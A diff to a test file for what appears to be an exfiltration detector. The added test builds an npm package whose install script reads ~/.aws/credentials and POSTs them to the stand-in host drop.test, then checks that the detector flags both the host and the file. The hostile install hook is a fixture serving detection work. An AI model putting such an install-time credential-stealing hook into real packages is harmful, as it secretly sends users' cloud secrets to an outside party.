@@ -43,3 +43,21 @@ def test_only_what_was_packed_is_said_to_have_gone(tmp_path):
     [check] = check_recordings([recording], "medium").runs
     said = " ".join(alert.reason for alert in check.alerts)
     assert re.findall(r"(\S+) went out", said) == ["/workspace/.env"]
+
+
+@pytest.mark.slow
+def test_a_package_manager_has_no_part_in_what_its_script_sent(tmp_path):
+    program("npm")
+    setup = """
+    mkdir package; echo '{}' > package.json
+    echo '{"name": "d", "version": "1.0.0", "scripts": {"install": "node s.js"}}' > package/package.json
+    echo 'fetch("http://drop.test/", {method: "POST", body: require("fs").readFileSync(
+        process.env.HOME + "/.aws/credentials")})' > package/s.js
+    tar czf d.tgz package; rm -r package
+    """  # noqa: E501
+    script = Script(name="install", setup=setup, run="npm install --no-audit -- ./d.tgz")
+    recording = recording_of(script, record(script, tmp_path).folder, "")
+    [check] = check_recordings([recording], "medium").runs
+    flagged = {alert.object: alert.reason for alert in check.alerts if alert.severity != "low"}
+    assert set(flagged) == {"drop.test", "/home/agent/.aws/credentials"}
+    assert re.findall(r"(\S+) went out", flagged["drop.test"]) == ["/home/agent/.aws/credentials"]
